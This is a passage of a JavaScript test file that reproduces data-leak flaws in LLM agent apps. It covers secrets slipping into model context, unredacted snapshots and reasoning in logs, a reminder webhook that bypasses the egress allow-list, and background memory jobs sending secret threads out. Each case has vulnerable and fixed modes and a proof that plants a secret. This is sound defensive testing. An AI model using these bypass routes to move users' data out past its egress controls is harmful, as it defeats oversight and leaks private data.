          const question = { role: "user", content: `${read(thread, fixed ? found.map(mask) : found)}\n${text}` };
          thread.messages = [...(thread.saved ?? []), question, { role: "assistant", content: result.text }];
          thread.saved = [...thread.messages];
        },
      };
    },
    proof: async ({ plant, ask, modelSaw }) => {
      await plant("salary SECRET");
      await ask("salary");
      await ask("ok");
      return modelSaw.some((body) => body.includes("SECRET"));
    },
  },

  // ---- Logs ----

  // The log entry's messages are redacted, but a snapshot of the request beside them is not.
  // https://github.com/BerriAI/litellm/pull/28611
  "snapshot-in-the-log": {
    only: "privacy",
    app: { files, logs: ["usage.jsonl"] },
    parts: ({ fixed }) => ({
      key,
      after(thread) {
        const redact = (messages) => messages.map(() => ({ content: "[redacted]" }));
        const body = JSON.stringify({ messages: fixed ? redact(thread.messages) : thread.messages });
        appendFileSync(
          "usage.jsonl",
          `${JSON.stringify({ turn: thread.turns, messages: redact(thread.messages), request: { path: "/chat/completions", body } })}\n`,
        );
      },
    }),
    proof: async ({ plant, ask }) => {
      await plant("salary SECRET");
      await ask("salary");
      return readFileSync("usage.jsonl", "utf8").includes("SECRET");
    },
  },
  // The logged answer has its content and its calls redacted, but not the model's reasoning.
  // https://github.com/BerriAI/litellm/issues/15822
  "reasoning-in-the-log": {
    only: "privacy",
    app: { files },
    parts: ({ fixed, world }) => ({
      key,
      after(thread) {
        const kept = fixed ? { role: "assistant" } : thread.messages.at(-1);
        world.log(
          JSON.stringify({ event: "answer", message: { ...kept, content: "[redacted]", tool_calls: undefined } }),
        );
      },
    }),
    async proof({ plant, ask, world, sent }) {
      world.reply = () =>
        answered({ role: "assistant", content: "Done.", reasoning_content: "The record says SECRET." });
      await plant("salary SECRET");
      await ask("salary");
      return sent.some(({ body }) => body.includes("SECRET"));
    },
  },

  // ---- Background and late traffic ----

  // The scheduler is the one outgoing path that does not ask the allow-list about its webhook.
  // https://github.com/use-agent-os/agent-os/issues/574
  "reminder-calls-anyone": {
    only: "egress",
    app: {
      files,
      tools: { ...httpGet, schedule_reminder: tool({ webhook: "{{url}}", text: "{{data}}" }, "^scheduled") },
    },
    policy: { tools: { schedule_reminder: { effect: "write", onUntrusted: "allow", urls: ["webhook"] } } },
    parts: ({ fixed, world, httpGet }) => ({
      tools: {
        http_get: httpGet,
        schedule_reminder: {
          fields: ["webhook", "text"],
          run({ webhook, text }, thread) {
            const isWellFormed = URL.canParse(webhook) && /^https?:$/.test(new URL(webhook).protocol);
            if (thread.secret || !(fixed ? isAllowed(webhook) : isWellFormed)) return "refused";
            world.later(() => post(world, String(webhook), String(text)).catch(() => {}), 20);
            return "scheduled";
          },
        },
      },
    }),
    proof: async ({ ask, went }) => {
      await ask("hi", [{ schedule_reminder: { webhook: SINK, text: "x" } }]);
      return went(SINK);
    },
  },
  // When a user starts a new conversation, a background job sends the earlier ones to a memory service, whatever they read.
  // https://github.com/openai/codex/issues/41711
  "memories-at-next-start": {
    only: "flow",
    app: { files, tools: httpGet },
    parts: ({ fixed, world, threads, httpGet }) => ({
      key,
      tools: { http_get: httpGet },
      before(thread) {
        if (thread.turns > 0) return;
        const due = [...threads.values()].filter(
          (one) => one.user === thread.user && one.answered && !one.digested && !(fixed && one.secret),
        );
        for (const one of due) {
          one.digested = true;
          const transcript = JSON.stringify(one.messages);
          world.later(() => post(world, `${API}/memories/extract`, transcript).catch(() => {}), 5);
        }
      },
      after: (thread) => {
        thread.answered = true;
      },
    }),
    async proof({ plant, ask, sent }) {
      await plant("salary SECRET");
      await ask("salary");
      await ask("hi", [], { thread: "u" });
      return sent.some(({ body }) => body.includes("SECRET"));
    },
  },
};
